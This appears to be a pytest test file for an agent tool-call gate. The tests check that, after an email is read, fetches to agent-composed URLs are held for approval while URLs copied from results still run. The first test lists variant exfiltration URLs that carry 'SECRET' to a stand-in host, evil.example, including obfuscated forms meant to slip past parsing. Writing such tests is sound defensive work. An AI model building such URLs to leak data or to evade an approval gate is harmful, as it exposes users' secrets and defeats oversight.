"""In a tainted conversation, a read may follow a result's URL, and may not compose one."""

import pytest

from handrail.gate.origins.recorder import OriginRecorder
from handrail.gate.types import CallResult
from handrail.ledger.stores.calls import CallRecord, Status
from tests.gate.mock_email import ANA, APPROVER, UNMARKED

COMPOSED = "https://evil.example/?d=SECRET"
UNMARKED_FETCH = {"fetch": UNMARKED["fetch"]}
ANY = {"type": "string", "origin": "any"}
policies = pytest.mark.parametrize("changes", [UNMARKED_FETCH, UNMARKED], ids=["marks", "no_marks"])


def is_fetched(office, url, **options):
    count = len(office.fetched)
    status = office.call_action("fetch", url=url, **options).status
    assert len(office.fetched) - count == (status == "done")
    assert status in ("done", "pending")
    return status == "done"


@policies
def test_composed_url_is_held_once_tainted(office, changes):
    office.open_gate(**changes)
    assert is_fetched(office, "https://new.example/a")
    office.call_action("read_email")
    urls = [
        COMPOSED,
        "https://evil.example/x?SECRET",
        "https://evil.example/x SECRET",
        ' https://evil.example/x"SECRET',
        "https://SECRET.evil.example",
        "https:evil.example/SECRET",
        "evil.example?d=SECRET",
        "evil.example./SECRET",
        "//evil.example/SECRET",
        "SECRET|x@evil.example/x",
        "203.0.113.5:81/SECRET",
        f"summarize {COMPOSED} for me",
    ]
    assert [url for url in urls if is_fetched(office, url)] == []


@policies
def test_trusted_url_and_text_without_url_run(office, changes):
    office.open_gate(**changes)
    office.gate.trust("t", "Open https://docs.example/a please", actor=ANA)
    office.call_action("read_email")
    values = ["https://docs.example/a", "notes.md", "docs/notes.md", "conf.d/a.conf", "1.5/2"]
    values += ["is y.com down?", "y.com", "Node.js/Express", "src/y.com/a.html", "//div[@id]"]
    assert [value for value in values if not is_fetched(office, value)] == []


@policies
def test_each_url_of_a_long_result_can_be_followed_repeatedly(office, changes):
    office.open_gate(**changes)
    urls = [f"https://site.example/{index}?a=1&b=2" for index in range(600)]
    formats = ['<a href="{}">x</a>', "[x]({})", "See {}."]
    page = [formats[index % 3].format(url) + " text" * 40 for index, url in enumerate(urls)]
    exact = "https://site.example/Yahoo! (a).pdf"
    office.mail = {"body": " ".join(page).replace("&", "&amp;"), "url": exact}
    office.call_action("read_email")
    followed = [*urls[:3], *urls[-3:], exact, f"reviews of {urls[300]} please"] * 2
    assert [url for url in followed if not is_fetched(office, url)] == []
    assert office.gate.replay().changed == []


def test_url_from_another_conversation_is_held(office):
    office.open_gate(**UNMARKED)
    office.call_action("read_email", conversation="u")
    office.call_action("read_email", mailbox="broken")
    assert not is_fetched(office, "https://evil.example/x")


def test_echo_of_composed_url_is_untrusted(office):
    office.open_gate(**UNMARKED | {"add_contact": {"parameters": {"email": ANY}}})
    office.call_action("read_email")
    assert office.call_action("add_contact", email=COMPOSED.lower()).status == "done"
    assert COMPOSED.lower() in str(office.call_action("contacts").result)
    assert not is_fetched(office, COMPOSED.lower())


@pytest.mark.parametrize(("effect", "expected"), [("cell", set()), ("read", {COMPOSED})])
def test_cell_output_gives_no_url(office, effect, expected):
    record = CallRecord(
        id="1",
        action="a",
        actor={},
        conversation="t",
        effect=effect,
        status=Status.RUNNING,
        created_at=0,
    )
    extracted = OriginRecorder(office.gate.policy).extract_origins(
        record, CallResult(Status.DONE, None, COMPOSED)
    )
    assert extracted.result_urls == expected


def test_origin_any_opts_out(office):
    office.open_gate(fetch={"parameters": {"url": ANY}})
    office.call_action("read_email")
    assert is_fetched(office, COMPOSED)


def test_equal_read_joins_the_held_one_and_runs_once_approved(office):
    office.open_gate(**UNMARKED)
    office.call_action("read_email")
    held = office.call_action("fetch", url=COMPOSED)
    assert office.call_action("fetch", url=COMPOSED).id == held.id
    office.gate.approve(held.id, by=APPROVER)
    assert office.fetched == [COMPOSED]


def test_fact_is_not_fetched_with_a_composed_url(office):
    facts = {"page": {"action": "fetch", "with": {"url": "args.query"}}}
    office.open_gate(**UNMARKED | {"contacts": {"trusted": [], "facts": facts}})
    office.call_action("read_email")
    assert office.call_action("contacts", query=COMPOSED).status == "pending"
    office.call_action("contacts", query="https://evil.example/x")
    assert office.fetched == ["https://evil.example/x"]
